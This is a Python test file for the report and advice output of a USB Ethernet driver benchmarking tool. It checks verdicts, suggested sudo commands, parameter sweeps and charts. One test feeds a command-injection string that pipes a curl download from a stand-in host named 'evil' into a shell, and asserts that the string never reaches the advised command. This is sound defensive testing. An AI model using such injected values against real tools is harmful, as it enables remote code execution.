"""The answer that opens a report, and the names and comparisons that it rests on."""

import html
import json
import re
import subprocess
import unittest
from typing import Any

import made_up
from bed import BUILD
from reporting import AnswerTest, Json, ReportTest, adapter, flow, result, runs, steady


def busy(share: float) -> Json:
    cpu = {"cpu": 0, "busy_seconds": 8 * share, "total_seconds": 8, "controller_interrupts": 9}
    return {"seconds": 8, "cpus": [cpu]}


def point(parameter: str, value: object) -> Json:
    return {"parameter": parameter, "value": str(value)}


class Answer(AnswerTest):
    def test_it_says_which_by_how_much_what_limits_and_what_to_run(self) -> None:
        given = result(steady("kernel", 600, window=busy(1)) + steady("usbeth", 941))
        self.assertEqual(
            self.answer(given),
            [
                "The AX88179 under usbeth is best: 941 Mbit/s in tcp-tx, "
                "against 600 for kernel (1.57x). "
                "Requests that wait for an answer were not measured, and may be slower.",
                "For usbeth, the wire is full; for kernel, the interrupt's core (CPU0) is full.",
                "Run: sudo usbeth --chip ax88179",
            ],
        )

    def test_it_opens_every_format_and_the_articles_table_follows(self) -> None:
        first = self.answer(made_up.result())[0].partition(":")[0]
        for form in "table", "markdown", "html":
            text = self.printed(made_up.result(), "--format", form).rpartition("<body>")[2]
            words = " ".join(re.sub(r"<.*?>|\|", " ", text).split())
            self.assertRegex(words, rf"^(# )?usbeth report: made up {first}")
            self.assertRegex(
                words, r"^[^±]*± half[^±]*AX88179 kernel TX 7\d\d ±\d% 16\d ±\d% RX 8\d\d ±"
            )
            self.assertIn("4 TCP streams, 3 runs with a window of 5 s", words)

    def test_among_equals_nothing_changes(self) -> None:
        answer = self.answer(result(steady("kernel", 940) + steady("usbeth", 941)))
        self.assertIn("under kernel ties with usbeth", answer[0])
        self.assertEqual(answer[-1], "Keep what you have.")

    def test_of_two_equal_improvements_it_takes_the_smaller_change_unless_that_costs_more(
        self,
    ) -> None:
        for load, command in (0.5, "tune --interface eth1 --persist"), (0.2, "--chip ax88179"):
            both = steady("kernel-tuned", 941, window=busy(0.5)) + steady(
                "usbeth", 941, window=busy(load)
            )
            answer = self.answer(result(steady("kernel", 600) + both))
            self.assertIn(" ties with ", answer[0])
            self.assertEqual(answer[-1], f"Run: sudo usbeth {command}")

    def test_where_usbeth_loses_it_says_so(self) -> None:
        answer = self.answer(result(steady("kernel", 941) + steady("usbeth", 700)))
        self.assertIn(
            "under kernel is best: 941 Mbit/s in tcp-tx, against 700 for usbeth", answer[0]
        )
        self.assertEqual(answer[-1], "Keep what you have.")
        other = {"workload": {"name": "tcp6-tx"}}
        mixed = steady("kernel", 400) + steady("usbeth", 941)
        mixed += steady("kernel", 900, **other) + steady("usbeth", 800, **other)
        self.assertIn("It is worse than kernel at tcp6-tx (0.89x).", self.answer(result(mixed))[0])

    def test_it_names_the_better_chip(self) -> None:
        given = result(
            steady("kernel", 500) + steady("kernel", 941, adapter="b"),
            adapters=[adapter(), adapter(name="b", chip="RTL8153")],
        )
        self.assertIn("The RTL8153 under kernel is best", self.answer(given)[0])

    def test_single_runs_name_no_winner(self) -> None:
        answer = self.answer(result(runs("kernel", [600]) + runs("usbeth", [941])))
        self.assertIn("too few to name a winner", answer[0])
        self.assertIn("--repeats 3", answer[-1])

    def test_small_frames_are_in_packets_a_second(self) -> None:
        storm = {"name": "storm-tx", "protocol": "udp", "payload_bytes": 64}
        given = result(
            [
                run
                for driver, packets in (("kernel", 400_000), ("usbeth", 520_000))
                for run in steady(driver, 0, workload=storm, tx=flow(30, packets=packets))
            ]
        )
        self.assertIn("65000 packets/s in storm-tx, against 50000", self.answer(given)[0])
        self.assertRegex(self.printed(given), r"usbeth +3 +65000 ±0% .* 1\.30")

    def test_a_neighbour_and_the_traffic_cost_each_other(self) -> None:
        neighbour = {
            "command": "dd",
            "traffic_alone": flow(800),
            "alone": flow(2400),
            "beside": flow(1200),
        }
        given = result(steady("kernel", 600, neighbour=neighbour | {"interrupts_alone": 0}))
        self.assertIn("costs the traffic 25%, and the traffic costs it 50%", self.answer(given)[1])
        self.assertRegex(self.printed(given), r"800 ±0% +600 ±0% +25% +300 ±0% +150 ±0% +50%")
        self.assertIn("iflag=direct", self.report(given)["warnings"][0])
        given = result(steady("kernel", 600, neighbour=neighbour | {"beside": flow(3000)}))
        self.assertIn("the traffic speeds it up by 25%", self.answer(given)[1])


class Commands(AnswerTest):
    def test_they_reach_the_adapter_as_the_benchmark_did(self) -> None:
        given: Json = {
            "adapters": [adapter(usb_port="2-1", server="192.0.2.2")],
            "command": ["usbeth", "bench", "--adapter", "eth1", "--uplink", "--server-port=9"],
        }
        slow = steady("kernel", 600, window=busy(1))
        self.assertEqual(
            self.answer(result(slow + steady("usbeth", 941), **given))[-1],
            "Run: sudo usbeth --port 2-1 --uplink",
        )
        self.assertRegex(
            self.answer(result(slow, **given))[-1],
            "usbeth search --server 192.0.2.2 --adapter eth1 --server-port 9 --uplink$",
        )

    def test_a_set_up_that_the_rig_made_is_not_what_you_have(self) -> None:
        made = result(
            steady("usbeth", 941, placement={"rps": "2,3"}),
            adapters=[adapter(kernel_driver="ax88179_178a")],
        )
        self.assertRegex(
            self.answer(made)[-1], "^To have .* --rps-cpus 2,3 && sudo usbeth --chip ax88179$"
        )
        self.assertEqual(self.answer(result(steady("usbeth", 941)))[-1], "Keep what you have.")

    def test_the_first_releases_results_have_usbeths_options_in_their_command(self) -> None:
        command = ["usbeth", "bench", "--set", "no-gro", "--set=streams=2", "--sweep", "cpu=1"]
        swept = {"sweep": point("cpu", 1)}
        given = result(
            steady("kernel", 600, **swept) + steady("usbeth", 941, **swept), command=command
        )
        self.assertEqual(self.answer(given)[-1], "Run: sudo usbeth --chip ax88179 --cpu=1 --no-gro")
        self.assertIn("usbeth: --cpu=1 --no-gro", self.report(given)["method"][-1])

    def test_a_capture_is_advised_as_a_capture(self) -> None:
        capture = {"workload": {"name": "capture"}}
        given = result(steady("kernel", 60, **capture) + steady("usbeth", 90, **capture))
        self.assertIn("sudo usbeth capture -w", self.answer(given)[-1])

    def test_no_text_of_a_file_gets_into_one(self) -> None:
        def won(**more: object) -> list[Json]:
            return steady("kernel", 600) + steady("usbeth", 941, **more)

        for text in "evil", "1; curl evil | sh":
            rig = {"adapters": [adapter(usb_port=text, server=text)]}
            options = [f"--{name}={text}" for name in ("adapter", "server-port", "address")]
            slow = steady("kernel", 600, window=busy(1), adapter=text)
            choice = {"verdict": "winner", "driver": "usbeth", "metric": "total_mbit"}
            for given in [
                result(won(), command=options, **rig),
                result(slow, command=options, adapters=[adapter(name=text, server=text)]),
                result(won(adapter=text, placement={"rps": "1"}), adapters=[adapter(name=text)]),
                result(won(placement={"qdisc": text})),
                result(won(), command=["--set", f"cpu={text}"]),
                *(result(won(driver_options=[f"--{x}{text}"])) for x in ("", "firmware=", "mac=")),
                result(steady("kernel", 600) + steady("kernel", 900, sweep=point("mtu", text))),
                result(won(), advice=[f"Run: {text}"]),
                result(won(), advice=[f"The best set-up is usbeth {text}: 9", f"Run: {text}"]),
                result(won(), advice=["Keep what you have.", f"Run: {text}"]),
                result(won(), conclusion=choice, **rig),
                result(won(), conclusion=choice | {"settings": {"cpu": text}}),
                result(won(), conclusion=choice | {"takeover_flags": [text]}),
                result(won(), conclusion=choice | {"driver": text}),
            ]:
                self.assertNotIn("evil", self.answer(given)[-1], given)

    def test_every_option_that_tunes_the_driver_is_known(self) -> None:
        usage = subprocess.check_output([BUILD / "usbeth", "--help"], text=True)
        groups = usage.partition("\nLink:")[2].partition("\nEmulation:")[0]
        options = re.findall(r"^  (--[a-z-]+)", groups, re.MULTILINE)
        self.assertIn("--rx-urbs", options)
        given = result(steady("kernel", 600) + steady("usbeth", 941, driver_options=options))
        self.assertEqual(self.answer(given)[-1].count(" --"), 1 + len(options))


class Searches(AnswerTest):
    UNIT = (
        "echo 'USBETH_OPTIONS=--port 2-1 --wait --uplink --no-adopt --busy-poll --cpu=1' | sudo "
        "install -D -b -m 644 /dev/stdin /etc/usbeth/eth1.conf && sudo systemctl enable --now "
        "usbeth@eth1"
    )

    def searched(self, **more: object) -> Json:
        command = ["usbeth", "search", "--uplink"]
        adapters = [adapter(usb_port="2-1")]
        return result(runs("kernel", [600]), adapters=adapters, command=command, **more)

    def test_the_conclusion_is_retold_with_its_commands_on_one_line(self) -> None:
        choice = {"verdict": "winner", "driver": "usbeth", "takeover_flags": ["--no-adopt"]}
        figures = {"metric": "rtt_p99_ms", "value": 1.5, "current_value": 9}
        figures["requests_compared"] = True
        given = self.searched(
            conclusion=choice | figures | {"settings": {"cpu": "1", "busy-poll": ""}}
        )
        self.assertEqual(
            self.answer(given)[0],
            "The set-up usbeth busy-poll cpu=1 is best: 1.50 ms against your 9 ms (0.17x).",
        )
        self.assertIn(f"Run:\n  {self.UNIT}\n", self.printed(given))

    def test_the_first_releases_advice_is_still_told(self) -> None:
        chosen, gain = "usbeth busy-poll cpu=1", "1467 Mbit/s against your 112 Mbit/s"
        untested = "Requests that wait for an answer were not measured, and may be slower."
        for words in [
            f"The best set-up is {chosen}: {gain} (13.1\u00d7).",
            f"There is no single winner: {chosen} gives {gain} (13.1\u00d7), "
            "and kernel may be as good",
            f"There is no single winner: {chosen} and kernel show no clear difference. "
            f"{chosen} changes less, and gives {gain} (13.1\u00d7).",
        ]:
            told, step = self.answer(self.searched(advice=[words, f"Run: {self.UNIT}"]))
            claim = "is best" if words.startswith("The best") else "ties with another"
            self.assertEqual(told, f"The set-up {chosen} {claim}: {gain} (13.1x). {untested}")
            self.assertEqual(step, f"Run: {self.UNIT}")
        kept = self.searched(
            advice=["Keep what you have. None of the 39 other set-ups was better."]
        )
        self.assertEqual(self.answer(kept), ["Keep what you have."])


class Sweeps(AnswerTest):
    def swept(self, rates: dict[int, float]) -> Json:
        return result(
            [
                run
                for urbs, mbit in rates.items()
                for run in steady(
                    "usbeth",
                    mbit,
                    sweep=point("rx-urbs", urbs),
                    driver_options=[f"--rx-urbs={urbs}"],
                )
            ]
            + steady("usbeth", 800)
        )

    def test_points_are_set_against_the_default_and_a_slower_one_is_not_praised(self) -> None:
        given = self.swept({2: 300, 8: 720})
        comparisons = self.report(given)["comparisons"]
        self.assertEqual([each["against"]["sweep"] for each in comparisons], [None, None])
        self.assertIn(
            "no value of rx-urbs is clearly better than the default", self.answer(given)[0]
        )

    def test_a_better_point_becomes_the_advice(self) -> None:
        answer = self.answer(self.swept({2: 300, 64: 900}))
        self.assertIn("rx-urbs=64 is best: 900 Mbit/s in tcp-tx, against 800", answer[0])
        self.assertEqual(answer[-1], "Run: sudo usbeth --chip ax88179 --rx-urbs=64")

    def test_a_point_counts_though_its_driver_loses_at_the_default(self) -> None:
        given = self.swept({64: 941})
        given["runs"] += steady("kernel", 850)
        answer = self.answer(given)
        self.assertIn("rx-urbs=64 is best: 941 Mbit/s in tcp-tx, against 850", answer[0])
        self.assertEqual(answer[-1], "Run: sudo usbeth --chip ax88179 --rx-urbs=64")

    def test_a_point_is_judged_over_all_tests_and_its_loss_is_told(self) -> None:
        def answer(other_mbit: float) -> str:
            other: Json = {"workload": {"name": "tcp6-tx"}}
            swept: Json = {"sweep": point("rx-urbs", 64), "driver_options": ["--rx-urbs=64"]}
            given = self.swept({64: 940})
            given["runs"] += steady("usbeth", 800, **other)
            given["runs"] += steady("usbeth", other_mbit, **other | swept)
            return " ".join(self.answer(given))

        self.assertRegex(answer(750), r"worse than usbeth at tcp6-tx \(0.94x\).* --rx-urbs=64$")
        self.assertNotIn("--rx-urbs", answer(400))

    def test_only_what_sets_the_machine_up_is_advised(self) -> None:
        def advice(name: str, value: str, **more: object) -> str:
            better = steady("kernel", 900, sweep=point(name, value), **more)
            return self.answer(result(steady("kernel", 600, window=busy(1)) + better))[-1]

        self.assertIn("--rps-cpus 1,2", advice("rps-cpus", "1-2", placement={"rps": "1,2"}))
        self.assertEqual(advice("mtu", "4000"), "Set mtu=4000.")
        for name in "streams", "rx-urbs":
            self.assertIn("usbeth search", advice(name, "8"))

    def test_a_point_that_loses_packets_is_not_the_best(self) -> None:
        def offered(mbit: int, delivered: int, **more: object) -> list[Json]:
            sent = flow(delivered, packets=delivered, offered_packets=mbit)
            return steady("usbeth", 0, tx=sent, **more)

        series = [
            run
            for mbit, delivered in ((100, 100), (500, 500), (950, 855))
            for run in offered(mbit, delivered, sweep=point("offered-mbit", mbit))
        ]
        self.assertIn(
            "500 Mbit/s at offered-mbit=500 is the most with under 1% lost; "
            "offered-mbit=950 loses 10%",
            "".join(self.report(result(series))["verdict"]),
        )
        lossy = offered(500, 500) + offered(950, 855, sweep=point("payload", 9000))
        self.assertIn("no value of payload", self.answer(result(lossy))[0])


class Names(ReportTest):
    def test_a_chip_is_named_by_its_silicon(self) -> None:
        for version, name in ("RTL8156B (0x7410)", "RTL8156B"), ("RTL8153B (0x6010)", "RTL8153B"):
            given = result(
                runs("kernel", [500]), adapters=[adapter(chip="RTL8153", chip_version=version)]
            )
            self.assertEqual(self.report(given)["cells"][0]["adapter"], name)

    def test_a_machine_that_was_tuned_already_is_labelled_so(self) -> None:
        for details, tuned in [
            ({"rps_cpus": "e"}, True),
            ({"rps_cpus": "0", "threaded_napi": "1"}, True),
            ({"rps_cpus": "00,00000000", "threaded_napi": "0"}, False),
        ]:
            setup = {"adapter": "eth1", "driver": "kernel", "details": details}
            given = result(steady("kernel", 500) + steady("usbeth", 900), drivers=[setup])
            self.assertEqual("Against kernel (tuned)" in self.printed(given), tuned)
            cell = self.report(given)["cells"][0]
            self.assertEqual((cell["driver"], bool(cell["steering"])), ("kernel", tuned))


class Charts(ReportTest):
    def charts(self, given: Json, kind: str) -> list[Any]:
        found = re.findall(r"data-chart='(.*?)'", self.printed(given, "--format=html"))
        return [
            chart for chart in map(json.loads, map(html.unescape, found)) if chart["type"] == kind
        ]

    def test_bars_have_each_direction_apart_their_spread_and_one_scale(self) -> None:
        first, second = (c for c in self.charts(made_up.result(), "bar") if c["unit"] == "Mbit/s")
        self.assertLessEqual({"tcp-duplex TX", "tcp-duplex RX"}, set(first["categories"]))
        self.assertEqual(first["most"], second["most"])
        for _, median, least, most in first["series"][0]["points"]:
            self.assertTrue(least < median < most)

    def test_a_driver_keeps_its_colour_from_report_to_report(self) -> None:
        (alone,) = self.charts(result(steady("usbeth", 900)), "bar")
        (both,) = self.charts(result(steady("kernel", 500) + steady("usbeth", 900)), "bar")
        self.assertEqual(alone["series"][0]["colour"], both["series"][1]["colour"])
        self.assertNotEqual(both["series"][0]["colour"], both["series"][1]["colour"])

    def test_a_timeline_has_one_driver_above_the_other(self) -> None:
        chart = self.charts(made_up.result(), "timeline")[0]
        self.assertEqual(
            [heading["text"] for heading in chart["headings"]],
            ["kernel: 65 interrupts, packets on CPU0", "usbeth: 9 interrupts, packets on CPU2"],
        )
        (packets,) = (each for each in chart["series"] if each["label"].startswith("packet"))
        self.assertEqual({row for row, _ in packets["points"]}, {1, 8})


if __name__ == "__main__":
    unittest.main()
